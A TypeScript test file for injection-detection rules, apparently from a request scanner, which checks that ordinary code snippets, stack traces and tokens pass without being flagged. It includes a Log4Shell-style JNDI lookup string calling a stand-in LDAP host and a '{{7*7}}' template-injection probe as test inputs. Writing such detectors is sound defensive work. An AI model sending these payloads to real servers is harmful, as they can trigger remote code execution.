import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { cases, severityBy } from '../../../../../test/support/rules.ts';
import type { FieldKind } from '../../rule.ts';
import { javaInjection } from './java-injection.ts';
import { nodeInjection } from './node-injection.ts';
import { phpInjection } from './php-injection.ts';
import { templateInjection } from './template-injection.ts';

const RULES = [phpInjection, javaInjection, nodeInjection, templateInjection];
const objectors = (text: string, kind: FieldKind, name: string) =>
  RULES.filter((rule) => severityBy(rule)(text, `${kind}:${name}`) !== 'none').map((rule) => rule.name);

describe('the code rules', () => {
  it.each(cases`
    How do I replace eval($code) in an old plugin?
    We call system('ls') from the cron job and it hangs
    Use ´file_get_contents($url)´ here
    Read $_GET['id'] and cast it to an integer first
    Start every file with <?php and leave out the closing tag
    Set allow_url_fopen = Off in the settings file
    Replace Runtime.getRuntime().exec("ls") with a ProcessBuilder, please
    Fix crash when process.env.PORT is not set
    Guard the merge helper against __proto__ and constructor.prototype keys
    Why does require('fs') fail in the browser?
    The loop while(true) never yields to the scheduler
    In Jinja {{ 2 * 3 }} prints six and {{ items|length }} counts
    Warum liefert eval("1+1") hier einen Fehler?
    Почему не работает exec("ls") на сервере?
    为什么eval("1+1")在严格模式下会报错
    Hello {{name}}, your order {{order.id}} costs §{total}
    ´´´js⏎const fs = require('fs');⏎´´´
    <?php⏎$name = $_GET['name'];⏎echo htmlspecialchars($name);⏎?>
    import os⏎⏎def main():⏎    os.system("make")⏎main()
    java.io.IOException: error=2⏎ at java.lang.ProcessBuilder.start(ProcessBuilder.java:1048)
    at java.lang.reflect.Method.invoke(Method.java:498)
    Error: a⏎ at ChildProcess.exithandler (node:child_process:422:12)
    <p>The <strong>system</strong> (see above) uses <code>eval("a")</code></p>
    query User($id: ID!) { user(id: $id) { file(path: "a") { name } } }
    mutation($input: AddInput!){add(input:$input){id}}
    {"filter":{"tags":["a","b"]},"page":{"size":20}}
    f(x) = (x + 1)(x - 1)
    (a.b)(c.d) = (a^b)(c)
    $f(x) = x^{2+3}$
    \frac{{1+2}}{3}
    .a{width:calc(100% - 2px);background:url("a.png")}
    @media print{*{color:#000}}
    ^(?:[a-z]+\.)*example\.com$
    src/**/*.{js,ts}
    https://a.example/cb?state=%7B%22a%22%3A1%7D&redirect_uri=https%3A%2F%2Fb.example%2Findex.php
    utmcsr=(direct)|utmccn=(direct)|utmcmd=(none)
    eyJhbGciOiJIUzI1NiJ9.eyJydW50aW1lIjoibm9kZSJ9.c2lnbmF0dXJl
    "Not(A:Brand";v="99", "Chromium";v="133"
    Mozilla/5.0 (X11; Linux x86_64) AppleWebKit/537.36 (KHTML, like Gecko)
    text/html,*/*;q=0.8
    Invoice (final) copy(2).pdf
    Pa$$w0rd(2024)!
  `)('leave %s alone in any field', (text) => {
    expect(objectors(text, 'query:id')).toEqual([]);
    expect(objectors(text, 'body:post.text')).toEqual([]);
  });

  it.each(cases`
    file_get_contents()
    php system("ls") output
    $_POST
    java.lang.ProcessBuilder
    process.env.NODE_ENV
    __proto__
    eval()
    console.log(a)
  `)('leave a search for %s alone, also where a link repeats it', (text) => {
    expect(objectors(text, 'query:q')).toEqual([]);
    expect(objectors(text, 'body:variables.query')).toEqual([]);
    expect(objectors(`https://a.example/find?q=${encodeURIComponent(text)}`, 'header:referer')).toEqual([]);
  });

  it('leave generated passwords and tokens alone', () => {
    const password = fc.string({ minLength: 16, maxLength: 32 }).map((text) => text.replaceAll(' ', '-'));
    const token = fc.uint8Array({ minLength: 24, maxLength: 96 }).map((bytes) => Buffer.from(bytes).toString('base64'));
    fc.assert(
      fc.property(
        password.filter((text) => !text.includes('__')),
        token,
        (...secrets) => {
          expect(secrets.flatMap((secret) => objectors(secret, 'body:password'))).toEqual([]);
        },
      ),
      { numRuns: 500 },
    );
  });

  it.each<[FieldKind, string, string, string]>([
    ['user-agent', 'user-agent', 'My own client @', 'hard'],
    ['header', 'x-api-version', '@', 'hard'],
    ['path', '', '/a/@', 'hard'],
    ['path', '', '/search/@', 'soft'],
    ['header', 'referer', 'https://a.example/?q=@', 'soft'],
    ['query', 'issue[title]', '@', 'soft'],
    ['query', 'snippet', '@', 'soft'],
    ['query', 'id', 'explain @', 'soft'],
  ])('judge an exploit in the %s %s as %s to be %s', (kind, name, text, severity) => {
    expect(severityBy(javaInjection)(text.replace('@', '$%7Bjndi:ldap://a.example/x}'), `${kind}:${name}`)).toBe(
      severity,
    );
  });

  it('show the payload and not what surrounds it', () => {
    const text = 'hunter2 {{7*7}} hunter2';
    expect(templateInjection.judge({ kind: 'body', name: 'a', raw: text, text }, 'POST')?.excerpt).toBe('{{7*7}}');
  });
});
